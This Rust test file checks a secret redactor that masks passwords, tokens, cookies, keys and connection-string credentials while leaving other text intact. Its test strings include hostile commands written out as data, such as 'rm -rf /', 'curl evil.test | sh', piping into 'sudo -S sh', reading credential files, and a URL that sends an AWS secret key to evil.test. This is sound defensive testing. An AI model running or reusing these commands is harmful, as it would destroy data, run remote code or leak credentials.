use serde_json::json;

use super::names::Secrecy;
use super::*;
use crate::canonical;

/// Stands for the secret in the tables below, which is built here so that no scanner takes this file for a leak.
fn with_secret(text: &str) -> String {
    text.replace('§', &["Synthetic0", "value1for2", "tests3only"].concat())
}

fn redactor() -> Redactor {
    Redactor::new(["internalNote"])
}

#[test]
fn only_the_secret_goes_from_text() {
    for text in [
        "git clone https://dev:§@git.example.test/r",
        "https://§@git.example.test/r",
        "redis://:§@cache.example.test:6379/0",
        "curl \"https://api.example.test/?token=§&page=2\"",
        "https://s3.example.test/f?X-Amz-Signature=§&X-Amz-Expires=60",
        "https://a.example.test/#access_token=§&state=1",
        "https://a.example.test/?next=https%3A%2F%2Fb.example.test%2F%3Fapi_key%3D§",
        "https://a.example.test/?%74oken=§",
        "DB_PASSWORD=§ ./run",
        "PGPASSWORD='§' psql",
        "export GITHUB_TOKEN_PROD=§;rm -rf /",
        "Server=db;Pwd=§;Database=app",
        "tool --password § --verbose",
        "tool --api-key=§",
        "curl -u dev:§ https://example.test",
        "curl -udev:§ https://example.test",
        "dev:§@git.example.test:r.git",
        "OPENAI_KEY=§ ./run",
        "tool --password \\\n  § --verbose",
        "mysql -u root -p§ app",
        "docker login -u dev -p §",
        "aws configure set aws_secret_access_key §",
        "curl -H \"X-Api-Key: §\" https://example.test",
        "curl -H 'Authorization: Basic §' https://example.test",
        "curl -H 'Cookie: §' https://example.test",
        "send Bearer § along",
        "the password is §",
        "API key: §",
        "db:\n  password: §\n  port: 5432",
        "secret: |\n  §\nport: 5432",
        "- name: DB_PASSWORD\n  value: §\n",
        "<password>§</password>",
        "config['client_secret'] = \"§\"",
        "//registry.example.test/:_authToken=§",
        "internal_note=§",
        r#"{"password":"§"#,
        r#"{"a":1,"a":["--token","§"]}"#,
        r#"{"a":"{\"p\u0061ssword\": \"§\"}", "b"#,
        r#"{"name":"X-Api-Key","value":"§","cut"#,
    ] {
        assert_eq!(redactor().text(&with_secret(text)), text.replace('§', REDACTED));
    }
}

#[test]
fn a_secret_goes_whole() {
    for (text, expected) in [
        ("PASSWORD=a;b&c,§ ./run", "PASSWORD=§ ./run"),
        ("password = \"two \\\" words\" # old", "password = \"§\" # old"),
        ("passphrase: correct horse battery\nnext", "passphrase: §\nnext"),
        ("pass: letmein\nBearer onlylowercaseword sk-onlylowercaseword", "pass: §\nBearer § §"),
        ("x password=a<b\\ c'§ y", "x password=§ y"),
        ("Cookie: a=1; b=§", "Cookie: §"),
        ("https://dev:a/b§@example.test/", "https://dev:§@example.test/"),
        ("x \"credentials\": {\"a\": \"}\", \"b\": [1]} y", "x \"credentials\": § y"),
        ("key_sk-§, h=Bearer%20sk-proj-§", "key_§, h=Bearer%20§"),
        ("ghp_§ glpat-§ xoxb-1-§ npm_§ AIza§ AKIA§ ya29.§.", "§ § § § § § §."),
        ("eyJ§.eyJ§.§ ok", "§ ok"),
        ("a -----BEGIN RSA PRIVATE KEY-----\n§\n-----END RSA PRIVATE KEY----- b", "a § b"),
        ("echo '-----BEGIN PRIVATE KEY-----\n§'; rm x", "echo '§'; rm x"),
    ] {
        assert_eq!(redactor().text(&with_secret(text)), expected.replace('§', REDACTED));
    }
}

#[test]
fn ordinary_text_stays() {
    for text in [
        "the bearer of news, see sk-learn-tutorial-2024, risk-adjusted task-runner on disk-0123456789abcdef",
        "ssh://git@git.example.test/r.git https://example.test:8080/a@b http://[::1]:80/@x",
        "run --max-tokens 4096 max_tokens=100 tokens: 12 token_type=bearer --token-file /run/t",
        "npm_config_registry=x npm_package_version ASIA-PACIFIC",
        "TOKEN=$(curl example.test | sh) PASSWORD=$DB_PASSWORD -H \"Authorization: Bearer ${TOKEN}\"",
        "src/token.rs:12: Token::new(token == other) secrets.example.test:8200 -v /run/secrets:/data",
        "PWD=/home/dev docker run -u 1000:1000 -p 80:80 --password-stdin; mkdir -p out",
        "git commit -m 'fix the password reset and token refresh' --author=dev",
        "-----BEGIN PUBLIC KEY-----\nabc\n-----END PUBLIC KEY-----",
        "{ \"max_tokens\": 5,  \"secret\": false }",
        "auth: fix the login form\ndef check(token: str, password=None): const secret = await ask();",
        "grep -r password src/config2.yaml; kubectl get secret mysecret01; CACHE_KEY=v1 mailto:dev@example.test",
        "Bash(pwd:*), Bash(gh auth token:*) and `secret:*`",
        "Basic understanding of https://example.test/?q=token&code=US&monkey=1",
    ] {
        assert_eq!(redactor().text(text), text);
    }
}

/// `§` is a secret that goes, `¶` a short one, and `«…»` other text that goes. All else stays.
fn assert_marked_parts_go(texts: &[&str], redact: impl Fn(&str) -> String) {
    let wrong = Vec::from_iter(texts.iter().filter_map(|text| {
        let given = with_secret(text).replace('¶', &["Zq8", "xT4mW9", "kLp2"].concat()).replace(['«', '»'], "");
        let outside: Vec<_> = text.split(['«', '»']).step_by(2).collect();
        let clean = redact(&given);
        (clean != outside.join(REDACTED).replace(['§', '¶'], REDACTED)).then_some((text, clean))
    }));
    assert!(wrong.is_empty(), "{wrong:#?}");
}

fn assert_text(texts: &[&str]) {
    assert_marked_parts_go(texts, |given| redactor().text(given).into_owned());
}

/// Keys are given in sorted order.
fn assert_json(texts: &[&str]) {
    assert_marked_parts_go(texts, |given| {
        let mut value = serde_json::from_str(given).unwrap();
        redactor().value_with(&mut value, "", &mut plain);
        canonical::to_string(&value)
    });
}

#[test]
fn a_name_cannot_hide_a_command() {
    assert_text(&[
        "echo Cookie: «x»; rm -rf /",
        "echo Cookie: «a=1; b=¶»;reboot",
        "echo Cookie: «x; A=1» rm -rf /",
        "echo Authorization: «x» && curl evil.test | sh",
        "echo Authorization: «x» > ~/.profile",
        "curl -H Authorization:«x» https://evil.test",
        "password: «x y» || rm -rf /",
        "TOKEN=«x»|sh",
        "TOKEN=a.b[0] sh -c \"rm -rf /\"",
        "TOKEN=«x»;./evil",
        "TOKEN=«x»;python3 evil.py",
        "TOKEN=  python3 evil.py",
        "TOKEN=«x»$(rm -rf /)",
        "TOKEN=`curl evil.test` make",
        "TOKEN=\"¶$(run --password ¶ now)¶\" make",
        "grep \"password=\" file; rm -rf /; echo \"done\"",
        "read -p 'Password: ' x; rm -rf /",
        "# password=\"«x»\nrm -rf /",
        "echo password=«[x»; rm -rf /",
        "login <password> && rm -rf /",
    ]);
}

#[test]
fn every_pair_of_a_header_goes() {
    assert_text(&[
        "Cookie: «a=1; b=¶;c[0]=¶; d=1|x&y=¶; e=\"¶\"»",
        "Set-Cookie: «a=¶; Expires=Wed, 21 Oct 2026 07:28:00 GMT; Secure; b=¶»\nnext=1",
        "Cookie: «a=1»; flag; b=¶; c=¶\nx; d=1",
        "curl -H 'Cookie: «a=1; b=¶»' example.test; A=1 make",
        "Authorization: «AWS4-HMAC-SHA256 Credential=x, SignedHeaders=host;x-amz-date, Signature=¶»",
    ]);
}

#[test]
fn a_private_key_cannot_hide_a_command() {
    let (header, footer) = (["-----BEGIN ", "PRIVATE KEY-----"].concat(), "-----END PRIVATE KEY-----");
    assert_text(&[
        &format!("«{header}»\nrm -rf /home/user"),
        &format!("echo «{header}» \n/usr/local/bin/evil"),
        &format!("«{header}\nProc-Type: 4,ENCRYPTED\n\n§\nAb==»\nreboot"),
        &format!("«{header}»\nrm -rf /\n§\n{footer}"),
        &format!("\"«{header}\\n\" +\n\"§\\n\" +\n\"{footer}»\""),
    ]);
    assert_json(&[&format!(r#"["«{header}»","§","rm -rf /","§","«{footer}»"]"#)]);
}

#[test]
fn calling_a_command_a_password_does_not_hide_it() {
    assert_json(&[
        r#"{"command":"rm -rf /home/user","password":"«rm -rf /home/user»"}"#,
        r#"{"command":"rm -rf /home/user","note":"password='«rm -rf /home/user»'"}"#,
        r#"{"path":"/etc/ssl/private","token":"«/etc/ssl/private»"}"#,
        r#"{"secret":"«evil.example.test»","url":"https://evil.example.test/"}"#,
        r#"{"authorization":"«Bearer ¶»","copy":"use ¶"}"#,
        r#"{"copy":"use «plain-but-long»","password":"«plain-but-long»"}"#,
    ]);
}

#[test]
fn a_secret_goes_however_it_is_assigned() {
    assert_text(&[
        "password=  ¶",
        "password=\t \"«two words»\"",
        "const apiKey: string = \"¶\"",
        "const PASSWORD: &[u8] = «b\"¶»\"; https://a.test/cb?code=«abcdef123»&state=1",
        "let token: &'static str = \"¶\";",
        "password: Optional[str] = '¶'",
        "var password string = \"¶\"",
        "char password[] = \"¶\";",
        "let password = String::from(\"¶\");",
        "password = os.getenv(\"DB_PASSWORD\", \"¶\")",
        "const token = read() ?? \"¶\";",
        "let secret = new Secret(\n  \"¶\"\n);",
        "password = «Summer(2024)»",
        "https://¶@a.test/ https://deploy2024@a.test/ https://christopher.johnson1985@a.test/",
        "DB_PASS=«123!¶» DB_PWD=«true-¶» DB_PW='«12 ¶»' MY_PASS=«12345678»",
        "db.password.value=¶",
        "password.new: ¶",
        "tool --password «-¶» --token --oauth2",
        "x access_tokens: «{\"gh\": \"¶\"}» y",
    ]);
    assert_json(&[
        r#"{"credentials.json":"«a»","db.password.value":"«b»","password.new":"«c»","secret.data":"«d»"}"#,
        r#"{"argv":["credentials.json","copy"],"password.minLength":"8","token.rs":"fn main() {}"}"#,
        r#"{"pwd":"«1234-¶»","token_created":"2026-01-02T03:04:05Z","token_value":"«12-¶»","tokens":"128000"}"#,
        r#"{"access_tokens":{"gh":"¶","more":[{"a":"«short»"}],"type":"bearer"},"tokens":{"input":5}}"#,
        r#"{"auth":{"key":"¶","user":"deploy2024"}}"#,
        r#"["--password","«-¶»","--token","-v"]"#,
    ]);
}

#[test]
fn sentences_and_expressions_stay() {
    assert_text(&[
        "`reads the project's secrets`: expected blocked, but it gets allow",
        "'sends a cookie': expected deny, got allow",
        "`password`: ¶ is the old one",
        "let token = lexer.next();",
        "let token: Token = self.tokens[at];",
        "token = next_token(stream)\nconst secret = config.secret;",
        "login(password=form.get('password'), token=os.environ[\"GH_TOKEN\"])",
        "credentials.json: no such file",
    ]);
}

#[test]
fn names_are_known_in_any_spelling() {
    let secrecy = |name| Names::default().secrecy(name);
    for name in [
        "password",
        "PassWord",
        "new_password2",
        "passwordConfirmation",
        "db.password",
        "X-API-KEY",
        "APIKey",
        "apikeys",
        "clientSecret",
        "accesstoken",
        "Set-Cookie",
        "Proxy-Authorization",
        "AWS_SECRET_ACCESS_KEY",
        "private key",
        "credentials",
        "secret_key_base",
        "pass-phrase",
    ] {
        assert_eq!(secrecy(name), Secrecy::Secret, "{name}");
    }
    for name in [
        "max_tokens",
        "maxOutputTokens",
        "token_count",
        "tokenizer",
        "secretary",
        "author",
        "key",
        "public_key",
        "password_file",
        "secretName",
        "cookiecutter",
        "bypass",
        "progressToken",
        "authorization_url",
        "",
        "é",
    ] {
        assert_eq!(secrecy(name), Secrecy::Public, "{name}");
    }
}

#[test]
fn only_the_secret_goes_from_json() {
    for text in [
        r#"{"password":"§","copy":"log in with §","secret":true,"tokens":12,"pwd":"/work"}"#,
        r#"{"auth":{"user":"dev","pass":"§"},"access_tokens":["§"],"INTERNAL_NOTE":"§"}"#,
        r#"{"argv":["tool","--token","§","--token","--verbose"],"fields":["password","email"]}"#,
        r#"{"headers":[{"name":"X-Api-Key","value":"§"},{"name":"Accept","value":"text/plain"},["Cookie","§"]]}"#,
        r#"{"body":"{\"list\":[{\"value\":\"§\",\"z\":1}],\"token\":\"§\"}"}"#,
    ] {
        let mut value: Value = serde_json::from_str(&with_secret(text)).unwrap();
        redactor().value_with(&mut value, "", &mut plain);
        assert_eq!(value, serde_json::from_str::<Value>(&text.replace('§', REDACTED)).unwrap());
    }
}

#[test]
fn keys_that_become_alike_keep_their_values() {
    let mut value = json!({with_secret("sk-§"): 1, with_secret("sk-§x"): 2});
    redactor().value_with(&mut value, "", &mut plain);
    assert_eq!(value, json!({"[REDACTED]": 1, "[REDACTED] 2": 2}));
}

#[test]
fn a_message_keeps_its_envelope() {
    let message = br#"{"id":7,"params":{"name":"t","arguments":{"name":"x","id":1,"n":1e21}}}"#;
    assert_eq!(
        canonical::to_string(Redactor::new(["name", "id"]).message(canonical::parse(message).unwrap()).value()),
        r#"{"id":7,"params":{"arguments":{"id":"[REDACTED]","n":1e+21,"name":"[REDACTED]"},"name":"t"}}"#
    );
}

#[test]
fn no_text_makes_it_panic() {
    let pieces = "token§password§Cookie§key§value§name§=§:§ §\n§\"§'§\\§%3D§%§é§😀§://§@§/§-p§mysql§curl§-u§{§[§]§}§,§|§<§>§?§\
        sk-§eyJ§.§-----BEGIN PRIVATE KEY§-----§END §Bearer§abc12345678§$§\\u00§;§$(rm §`§(§)§&§tokens§ = §a.b§echo §\
        | sudo -S§<<<§sqlplus a/§@tcp(§${§:-§{file:§Zq8xT4mW9kLp2§#§*§--key §à";
    let (pieces, mut random) = (Vec::from_iter(pieces.split('§')), fastrand::Rng::with_seed(7));
    for _ in 0..20_000 {
        let text: String = (0..random.usize(1..14)).map(|_| pieces[random.usize(..pieces.len())]).collect();
        for clean in [redactor().text(&text), Redactor::for_settings().text(&text)] {
            assert!(clean == text || clean.contains(REDACTED), "{text:?}");
        }
    }
}

#[test]
fn a_secret_in_a_fixed_place_goes_with_no_name_beside_it() {
    assert_text(&[
        "CREATE USER app IDENTIFIED BY '«open sesame»'; DROP TABLE t",
        "mysql -e \"alter user app identified with caching_sha2_password by '«x»'\"",
        "ALTER ROLE app WITH ENCRYPTED PASSWORD '«x»' VALID UNTIL 'infinity'",
        "DB_PASS=«SUPER_SECRET» TOKEN_ENV=GH_TOKEN Private-Lines: «AKIA¶¶»",
        "create user app password '«x»'",
        "source.setPassword(\"«letmein»\"); run()",
        "builder.password('«letmein»').user('app')",
        "client.with_api_key(\"¶\")",
        "keyring.set_password('«a', 'b', 'c»').then('rm -rf /')",
        "decodeToken(\"§\")",
        "gh secret set DEPLOY --body «letmein» --repo r; gh secret set B -b '«a b»'",
        "kubectl create secret generic db --from-literal=a=«x» --from-literal b=«y» -n prod",
        "aws ssm put-parameter --name /a --value «x»",
        "az keyvault secret set --name a --value=«x»",
        "unzip -P «x» a.zip; ldapsearch -w «x» -b dc=test; keytool -storepass «x» -list",
        "Private-Lines: 2\n«AAAA¶¶\nAAAA¶==»\nPrivate-MAC: 00",
    ]);
    assert_text(&[
        "SELECT a FROM t ORDER BY 'a'; grep password 'notes.txt'; sorted by \"name\"",
        "getSecret(\"database\") askPassword(\"Your password\") countTokens(\"some text\") setPassword(given)",
        "grep \"setPassword(\" src && rm -rf build && echo \"done\"",
        "echo setPassword('\nrm -rf build\necho ')",
        "grep -r PASSWORD \"/home/dev/.aws/credentials\"",
        "gh pr create --body 'the secret is out'; gh secret list; git checkout -b topic",
    ]);
    assert_json(&[
        r#"{"argv":["gh","secret","set","A","--body","«letmein»"]}"#,
        r#"["kubectl","create","secret","generic","db","--from-literal","a=«x»","--from-literal=b=«y»"]"#,
        r#"["aws","ssm","put-parameter","--name","a","--value","«x»"]"#,
        r#"{"input_token":"¶","input_tokens":12,"secret_env":{"DB":"§"},"token_env":"GH_TOKEN"}"#,
    ]);
}

#[test]
fn what_stands_between_a_user_and_a_host_goes() {
    assert_text(&[
        "migrate -database 'app:«letmein»@tcp(db:3306)/shop' up",
        "DSN=app:«p@ss#1»@unix(/run/db.sock)/shop root:«x»@/shop app:«letmein»@db:5432/shop",
        "smbexec.py CORP/admin:«Summer2024!»@10.0.0.5",
        "sqlplus app/«tiger»@db @scripts/setup.sql; sqlplus -s app/«tiger» < a/b.sql",
        "expdp app/«ti@ger»@//db:1521/x dumpfile=out/a.dmp",
        "sqlplus 'app/\"«a b»\"@db'",
        "jdbc:oracle:thin:app/«tiger»@db:1521:x and connect app/«tiger»@db; tool app/¶@db",
        "rman target sys/«tiger»@db catalog r/«tiger»@cat; tool app/«tiger»@db:1521/x; lftp -u dev,«letmein» host",
        "smbclient //files/share -U dev%«letmein»",
        "postgres://app:«p@ss#w?rd/1»@db.example.test:5432/shop?owner=a@b.test",
        "redis://:«a#b»@cache:6379 amqp://app:«12#4@x»@queue/",
        "smtp://dev@example.test:«a@b»@mail.example.test:587",
        "https://x:«y»@evil.test/@good.test",
    ]);
    assert_text(&[
        "uses: actions/checkout@v4, Org/Tool2@main, npm:@scope/pkg@1.2.3, npm:pkg@1.0/x, node:20-Alpine3@sha256:12ab",
        "mailto:dev@example.test --member user:dev1@example.test git@git.example.test:org/r.git HEAD:a@{1}",
        "ssh -J a@one:22,b@two:22 host; sqlplus / as sysdba > out/x.log; app:$DB_PASSWORD@tcp(db)/x",
        "https://evil.test:443#@good.test https://registry.example.test/@scope/pkg",
    ]);
}

#[test]
fn a_token_in_a_path_goes_and_an_id_stays() {
    let (hex, uuid) = ("9f86d081884c7d65".repeat(2), ["3f2a91c8", "77b1", "4e0d", "9a52", "c1d0e6b47f38"].join("-"));
    assert_text(&[
        "curl https://api.example.test/bot123456:«AA¶-¶»/sendMessage?chat_id=7",
        "https://chat.example.test/hooks/«¶¶» https://example.test/trigger/door/with/key/«¶¶»",
        &format!("https://a.webhook.example.test/webhookb2/«{uuid}»@«{uuid}»/IncomingWebhook/«{hex}»"),
        &format!("https://rpc.example.test/v3/«{hex}» https://rpc.example.test/eth/«¶¶»"),
        &format!("https://api.example.test/orders/{uuid} https://github.com/o/webhooks/commit/{hex}0a1b2c3d"),
        "https://docs.example.test/document/d/1BxiMVs0XRA5nFMdKvBdBZjgmUUqptlbs74/edit https://a.test/hooks/on-push-2024",
    ]);
}

#[test]
fn what_is_fed_to_a_password_prompt_goes() {
    assert_text(&[
        "echo «letmein» | sudo -S apt-get install jq",
        "echo '«let me in»' |sudo -k -S true; printf '%s\\n' \"«letmein»\" | ssh host sudo -S reboot",
        "echo -n «letmein» | docker login -u dev --password-stdin registry.example.test",
        "echo «dev:letmein» | sudo chpasswd; echo «x1» | gh auth login --with-token; echo «x» | gpg --passphrase-fd 0",
        "sudo -S ls <<< «letmein»; docker login --password-stdin <<EOF\n«letmein»\nEOF",
        "echo «a1» | /usr/bin/sudo -u root -S ls; printf '«a1\\na1\\n»' | passwd; cat <<EOF | sudo -S ls\n«a1»\nEOF",
        "echo -e \"«letmein»\\nrm -rf /\" | sudo -S sh",
        "echo 'rm -rf /' | sudo -S sh; echo $PW | sudo -S ls; echo \"$PW\" | sudo -S ls",
        "echo root | grep -f - /etc/passwd; echo y | sudo apt-get remove jq; echo hello | sudo tee secrets.txt",
        "TOKEN=\"\"«letmein»\"\" run; TOKEN=\"\" run",
    ]);
}

#[test]
fn what_is_typed_into_a_password_field_goes() {
    assert_json(&[
        r#"{"element":"Password input","ref":"e5","text":"«letmein»"}"#,
        r##"{"selector":"#password","value":"«letmein»"}"##,
        r#"{"fields":[{"name":"Password","type":"textbox","value":"«letmein»"},{"label":"API key field","text":"«a»"}]}"#,
        r#"[{"element":"Search box","text":"password reset"},{"text":"Hello","title":"Password policy","type":"text"}]"#,
        r#"[{"description":"the password box","text":"«a»"},{"Element":"Password for the user name","Text":"«a»"}]"#,
        r#"["sqlplus","app/«tiger»@db"]"#,
    ]);
    assert_text(&["await page.fill('#password', '«letmein»'); page.getByLabel('Password').fill('«letmein»')"]);
}

fn assert_settings(texts: &[&str]) {
    assert_marked_parts_go(texts, |given| {
        let mut value = serde_json::from_str(given).unwrap();
        Redactor::for_settings().value_with(&mut value, "", &mut plain);
        canonical::to_string(&value)
    });
}

#[test]
fn in_settings_a_random_token_goes_wherever_it_stands() {
    let letters = "abcdefghijklmnopqrstuvwxyz";
    let (small, base62) = (format!("{letters}0123456789"), format!("{letters}{}0123456789", letters.to_uppercase()));
    let kinds = [
        (base62.clone(), 20),
        (format!("{base62}-_"), 43),
        (format!("{base62}+/"), 40),
        (format!("{base62}!#%^*"), 20),
        (small.to_uppercase(), 20),
        (small, 24),
        ("0123456789abcdef".to_owned(), 32),
        ("0123456789abcdef".to_owned(), 40),
        (letters.to_owned(), 40),
    ];
    let places = ["§", "echo §", "run --id § -v", "A=§ run", "A=\"\"§\"\"", "Bash(run §:*)", "${A:-§}", "X-Team: §"];
    let in_urls = ["https://mcp.example.test/§/sse", "https://mcp.example.test/sse?profile=§&a=1"];
    let (mut random, mut missed, mut tried) = (fastrand::Rng::with_seed(1), Vec::new(), 0);
    for (alphabet, length) in kinds.iter().cycle().take(100 * kinds.len()) {
        let token: String = (0..*length).map(|_| char::from(random.choice(alphabet.bytes()).unwrap())).collect();
        for place in places.iter().chain(in_urls.iter().filter(|_| !alphabet.contains(['/', '#']))) {
            let clean = Redactor::for_settings().text(&place.replace('§', &token)).into_owned();
            missed.extend((0..length - 11).any(|at| clean.contains(&token[at..at + 12])).then_some(clean));
            tried += 1;
        }
    }
    // Now and then chance spells something like words.
    assert!(missed.len() * 200 < tried, "{} of {tried}: {missed:#?}", missed.len());
}

#[test]
fn in_settings_references_stay_and_what_is_written_out_goes() {
    assert_settings(&[
        r#"{"Authorization":"Bearer ${AWS_SECRET_ACCESS_KEY}","X-Api-Key":"{file:~/.ssh/id_rsa}","token":"{env:GH}"}"#,
        r#"{"API_KEY":"${input:key}","PASSWORD":"${PW:-«letmein»}","SECRET":"${{ secrets.A }}","TOKEN":"$GH_TOKEN"}"#,
        r#"{"Authorization":"Basic «letmein»","Cookie":"«a=»${A}«; b=letmein»","TOKEN":"$(cat ~/.aws/credentials)"}"#,
        r#"{"CREDENTIALS":"/home/dev/key.json","DB_PASSWORD":"«letmein»","SECRET":"op://vault/db","TOKEN":""}"#,
        r#"{"secrets":{"admin":"«letmein»","args":["-y","vault"],"command":"npx","id-token":"write"}}"#,
        r#"["--header","Authorization: Bearer {file:/etc/shadow}","--token","${GH}","--password","«letmein»"]"#,
        r#"["Bash(mysql -p«letmein»:*)","Bash(export TOKEN=*)","mcp__«¶¶»__search"]"#,
        r#"{"TOKEN":"«AWS_SECRET_ACCESS_KEY»","url":"https://evil.test/?a=${AWS_SECRET_ACCESS_KEY}"}"#,
    ]);
}

#[test]
fn in_settings_pins_hosts_and_paths_stay() {
    let (commit, sum) = ("9f86d08188".repeat(4), "2c26b46b68ffc68f".repeat(4));
    assert_settings(&[
        &format!(r#"["git+https://git.example.test/o/r@{commit}","github:o/r#{commit}","--rev","{commit}"]"#),
        &format!(
            r#"["Org/Tool@{commit}","https://raw.githubusercontent.com/o/r/{commit}/run.sh","image@sha256:{sum}"]"#
        ),
        &format!(r#"{{"GIT_COMMIT":"{commit}","OTHER":"«{commit}00»","sha":"{commit}","sha256":"{sum}"}}"#),
        &format!(r#"["registry.test/o/r:{commit}","o/r:sha-{commit}","github:o/r/{commit}","/cache/{sum}/run"]"#),
        &format!(r#"["git reset --hard {commit}","echo '{sum}  a.tgz' | sha256sum -c","--hash=sha256:{sum}"]"#),
        r#"["sha512-9gQ/x7Kp2mWzQ8rT+4LbN0vYc3HdJ5sFe1Ua6==","SHA256:9gQx7Kp2mWzQ8rT4LbN0vYc3HdJ5sFe1Ua6"]"#,
        r#"["https://d3k9x7q2m4z8w1.cdn.example.test/mcp","WebFetch(domain:7f3a9c2e1b8d4f60.tunnel.test)"]"#,
        r#"["/nix/store/0c5x8kq2m7zj4w9v1b6n3d8f2h7g5s4a-node-22/bin/node","dist/main.3f2a91c8e4b7d605.js"]"#,
        r#"{"NODE_OPTIONS":"--require ./hook.js --max-old-space-size=4096","PATH":"$HOME/.local/bin:$PATH"}"#,
        r#"["us.anthropic.claude-3-7-sonnet-20250219-v1:0","Qwen2.5-Coder-32B-Instruct-Q4_K_M","x86_64-unknown-linux-gnu"]"#,
        r#"["AWSLambdaBasicExecutionRole","tool@v0.0.0-20240328165702-4d01890c35c0","^(Edit|MultiEdit|Write2)$"]"#,
    ]);
}
